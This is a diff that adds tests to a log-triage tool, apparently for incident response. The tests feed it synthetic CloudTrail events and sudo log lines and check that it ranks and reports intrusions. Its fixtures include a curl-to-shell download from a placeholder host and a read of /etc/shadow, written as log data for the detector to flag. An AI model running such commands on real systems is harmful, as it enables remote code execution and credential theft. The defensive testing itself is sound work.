@@ -21,6 +21,7 @@ from casework.workflows.triage.playbooks import suited_to
 from casework.workflows.triage.templates import filled
 from casework.workspace import sealing
 from casework.workspace.memory import CaseMemory
+from tests.mail.making import mail
 from tests.support.desk import sample
 from tests.support.scripted_model import says
 
@@ -350,3 +351,78 @@ async def test_every_query_in_a_bundled_skill_runs(desk, skill, name):
         await desk.call("logs__query", path=sample(name), sql=sql.replace("TIME", "2020-01-01")) for sql in queries
     ]
     assert len(calls) > 1 and [call.error for call in calls if call.error] == []
+
+
+def cloud_trail(*actions):
+    """One successful record for each action, a minute apart, each by a user of its own."""
+    records = [
+        {
+            "eventVersion": "1.08",
+            "eventTime": f"2026-03-09T06:{minute:02}:00Z",
+            "eventSource": "iam.amazonaws.com",
+            "eventName": action,
+            "awsRegion": "us-east-1",
+            "sourceIPAddress": "203.0.113.77",
+            "userIdentity": {"type": "IAMUser", "arn": f"arn:aws:iam::111122223333:user/u{minute}"},
+        }
+        for minute, action in enumerate(actions)
+    ]
+    return json.dumps({"Records": records})
+
+
+async def test_the_worst_alarms_are_shown_however_late_they_come(desk, write):
+    trail = cloud_trail(*["CreateUser"] * 12, *["CreateAccessKey"] * 12, "StopLogging", "DeleteTrail")
+
+    alarms = part((await triage(desk, write(trail))).answer, "Needs a look").splitlines()[1:]
+
+    assert "StopLogging" in alarms[0] and len(alarms) == 10
+    assert [sum(action in line for line in alarms) for action in ("DeleteTrail", "CreateUser")] == [1, 1]
+
+
+@slow
+async def test_the_worst_command_is_shown_after_many_lesser_ones(desk, write):
+    line = "Mar  9 06:20:{:02} gate sudo: bob : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND={}\n"
+    commands = [*(f"/bin/sh -c curl example.org/{name} | sh" for name in "abcdefghijkl"), "/bin/cat /etc/shadow"]
+
+    transcript = await triage(desk, write("".join(line.format(*each) for each in enumerate(commands))))
+
+    assert "/etc/shadow" in part(transcript.answer, "Needs a look").splitlines()[1]
+
+
+@slow
+async def test_equal_sentences_about_different_things_are_different_findings_once(desk, write):
+    line = "Mar  9 06:20:00 {} sudo: bob : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/bin/cat /etc/shadow\n"
+    await triage(desk, write(line.format("web") + line.format("db"), "a.log"), write(line.format("mail"), "b.log"))
+    first = held(desk, Finding)
+    await triage(desk, command="/triage b.log a.log")
+
+    assert (len(first), len({each.observation for each in first})) == (3, 1)
+    assert held(desk, Finding) == first
+    assert sorted(todo.links for todo in held(desk, Todo)) == [(each.id,) for each in first]
+
+
+@slow
+async def test_every_source_is_taken_however_many_there_are(desk, write):
+    messages = [write(mail(text=f"Hello {number}"), f"mail/{number:03}.eml") for number in range(101)]
+
+    transcript = await triage(desk, messages[0].parent, write(guessing(), "z.log"))
+
+    assert "12 failed logins" in part(transcript.answer, "Needs a look")
+
+
+@slow
+async def test_an_intrusion_in_a_log_that_was_rotated_and_attached_again_is_still_found(desk, write):
+    await desk.attach(write(guessing(), "auth.log"))
+
+    transcript = await triage(desk, write(guessing("backup", failures=0), "auth.log"))
+
+    assert "### `auth.log@1`" in transcript.answer and "12 failed logins" in part(transcript.answer, "Needs a look")
+
+
+@slow
+async def test_the_opening_says_when_a_file_was_not_read(desk, write):
+    write(bytes(range(256)) * 20, "logs/unknown.bin")
+
+    transcript = await triage(desk, write(guessing(failures=0), "logs/auth.log").parent)
+
+    assert transcript.answer.split("\n")[0].endswith("Some files were not read in full.")
